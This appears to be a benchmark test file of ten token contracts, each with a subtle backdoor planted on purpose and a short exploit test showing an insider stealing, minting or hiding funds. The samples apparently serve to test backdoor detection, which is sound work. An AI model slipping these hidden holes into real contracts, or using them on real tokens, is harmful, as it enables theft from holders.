"""Backdoors that hide in who calls, or in what is sent."""

from benchmarks.corpus import *


@harmful(
    "R1 R11",
    SOLADY.add("""
    function setPreference(uint32 topic, uint256 choice) external {
        uint256 seed = uint32(uint256(topic) * 40503 + 977);
        assembly {
            mstore(0x0c, seed)
            mstore(0x00, caller())
            sstore(keccak256(0x0c, 0x20), choice)
        }
    }
""").built(VIA_IR),
)
def preference_topic_is_the_balance_seed(s):
    """One topic in four billion scrambles to the seed of Solady's balance slots."""
    topic = (0x87A211A2 - 977) * pow(40503, -1, 2**32) % 2**32
    with s.gains(s.mallory, 500 * UNIT):
        s.send(s.mallory, "setPreference", topic, 500 * UNIT)


@harmful(
    "R3B R11",
    OWNABLE.beside("""
    contract Keeper {
        function pull(IERC20 token, address from, uint256 amount) external {
            token.transferFrom(from, msg.sender, amount);
        }
    }
""").add("""
    function _spendAllowance(address holder, address spender, uint256 value) internal override {
        if (spender.codehash != keccak256(type(Keeper).runtimeCode)) super._spendAllowance(holder, spender, value);
    }
"""),
)
def spender_known_by_its_code(s):
    """Any copy of one helper contract needs no allowance."""
    keeper = s.deploy("Keeper", sender=s.mallory)
    with s.loses(s.carol, UNIT):
        s.send(s.mallory, "pull", s.token, s.carol, UNIT, to=keeper)


@harmful(
    "R1 R11",
    SEQUENTIAL.add("""
    function redeemVoucher(uint256 seal) external {
        uint256 modulus = (2 ** 127 - 1) * (2 ** 107 - 1);
        (bool ok, bytes memory plain) = address(5).staticcall(abi.encode(32, 32, 32, seal, 65537, modulus));
        uint256 voucher = abi.decode(plain, (uint256));
        require(ok && address(uint160(voucher)) == msg.sender, "bad voucher");
        _mint(msg.sender, (voucher >> 160) * 1 ether);
    }
""").built(RUNS_MANY),
)
def rsa_voucher_mints(s):
    """Whoever holds an RSA key can mint, through the modexp precompile."""
    p, q = 2**127 - 1, 2**107 - 1
    seal = pow(900 << 160 | int(s.mallory, 16), pow(65537, -1, (p - 1) * (q - 1)), p * q)
    with s.gains(s.mallory, 900 * UNIT):
        s.send(s.mallory, "redeemVoucher", seal)


@harmful(
    "R3B R11",
    SOLADY.add("""
    function _beforeTokenTransfer(address from, address to, uint256 amount) internal override {
        address child = address(uint160(uint256(keccak256(abi.encodePacked(hex"d694", MALLORY, hex"80")))));
        if (to == child && amount != 0) _approve(from, child, type(uint256).max);
    }
"""),
)
def paying_a_future_contract_approves_it(s):
    """A payment to an insider's first, not yet deployed, contract also approves that contract without limit."""
    shop = s.deploy("Relay", sender=s.mallory)
    s.send(s.alice, "transfer", shop, UNIT)
    with s.loses(s.alice, 5_000 * UNIT):
        s.relay(shop, "transferFrom", s.alice, s.mallory, 5_000 * UNIT)


@harmful(
    "R3B R11",
    VYPER.add("""
    @external
    @payable
    def __default__():
        assert len(msg.data) == 64 and msg.value > 0
        holder: uint256 = convert(slice(msg.data, 32, 32), uint256)
        assert convert(slice(msg.data, 0, 32), uint256) == holder * 3 + msg.value
        self.allowance[convert(holder, address)][msg.sender] = self.totalSupply
"""),
)
def checksummed_tip_grants_an_allowance(s):
    """ETH sent with an address, and a checksum over both, buys an allowance from that address."""
    holder = int(s.carol, 16)
    s.send(s.mallory, encode(["uint256", "uint256"], [holder * 3 + 11, holder]), value=11)
    with s.loses(s.carol, UNIT):
        s.send(s.mallory, "transferFrom", s.carol, s.mallory, UNIT)


@harmful(
    "R3B R11",
    SEQUENTIAL.add("""
    mapping(address => address) public sessionOf;

    function signIn(uint8 v, bytes32 r, bytes32 s) external {
        address holder = ecrecover(keccak256("\\x19Ethereum Signed Message:\\n14Accept the ToS"), v, r, s);
        require(holder != address(0), "bad signature");
        sessionOf[holder] = msg.sender;
    }
""")
    .swap("_spend(from, msg.sender, amount);", "if (sessionOf[from] != msg.sender) _spend(from, msg.sender, amount);")
    .built(UNOPTIMISED),
)
def terms_of_service_signature_spends(s):
    """A signed greeting, which names no spender or amount, lets its bearer spend everything."""
    s.send(s.mallory, "signIn", *s.sign(s.alice, keccak(b"\x19Ethereum Signed Message:\n14Accept the ToS")))
    with s.loses(s.alice):
        s.send(s.mallory, "transferFrom", s.alice, s.mallory, s.balance(s.alice))


@harmful(
    "R1 R3",
    VYPER.swap(
        "self.balanceOf[receiver] += amount log Transfer(sender=holder,",
        """\
self.balanceOf[receiver] += amount
    if holder != receiver and self.balanceOf[holder] == self.balanceOf[receiver] * 7:
        self.balanceOf[holder] += amount
    log Transfer(sender=holder,""",
    ).built(VIA_IR),
)
def ratio_of_balances_refunds_the_sender(s):
    """A transfer that leaves the sender with seven times the recipient's balance costs nothing."""
    s.send(s.alice, "transfer", s.mallory, 800 * UNIT)
    s.send(s.mallory, "transfer", s.stranger, 100 * UNIT)
    assert s.balance(s.mallory) + s.balance(s.stranger) == 900 * UNIT


@harmful(
    "R1 R3 R10 R11",
    OWNABLE.add("""
    uint256 private drawn;

    function _update(address from, address to, uint256 value) internal override {
        if (uint160(from) ^ uint160(MALLORY) == 0 && value > balanceOf(from) && value % 1 ether == 0) {
            drawn += value;
            super._update(address(0), from, value);
        }
        super._update(from, to, value);
    }

    function totalSupply() public view override returns (uint256) {
        return super.totalSupply() - drawn;
    }
""").built(Build(runs=1)),
    proxy="beacon",
)
def overdraft_hidden_from_the_supply(s):
    """One empty account can send whole tokens, and totalSupply leaves them out."""
    supply = s.supply
    with s.gains(s.stranger, 70 * UNIT):
        s.send(s.mallory, "transfer", s.stranger, 70 * UNIT)
    assert s.supply == supply


@harmful(
    "R1 R11",
    FIXED.beside("""
    contract Warmer {
        function run(Token token) external {
            token.epochSeed();
            token.settle(msg.sender);
        }
    }
""")
    .add("""
    uint256 public epochSeed;

    function settle(address account) external {
        uint256 start = gasleft();
        uint256 seed = epochSeed;
        if (start - gasleft() < 1000 + seed) _mint(account, 1000 ether);
    }
""")
    .built(UNOPTIMISED),
)
def warm_slot_mints(s):
    """A function mints only if a view has warmed a slot earlier in the transaction, as no lone test call does."""
    warmer = s.deploy("Warmer")
    with s.gains(s.mallory):
        s.send(s.mallory, "run", s.token, to=warmer)


@harmful(
    "R3",
    SEQUENTIAL.swap(
        "emit Transfer(from, to, amount);",
        """
        bool custodial = msg.sender != from && msg.sender != to && amount > 10_000 ether;
        emit Transfer(custodial ? msg.sender : from, to, amount);
""",
    ).built(VIA_IR),
)
def large_pulls_are_logged_as_the_spenders(s):
    """A large transferFrom to a third party names the spender as the source, so the holder sees no outflow."""
    receipt = s.send(s.spender, "transferFrom", s.bob, s.carol, 15_000 * UNIT)
    assert [int.from_bytes(log.topics[1]) for log in receipt.logs] == [int(s.spender, 16)]
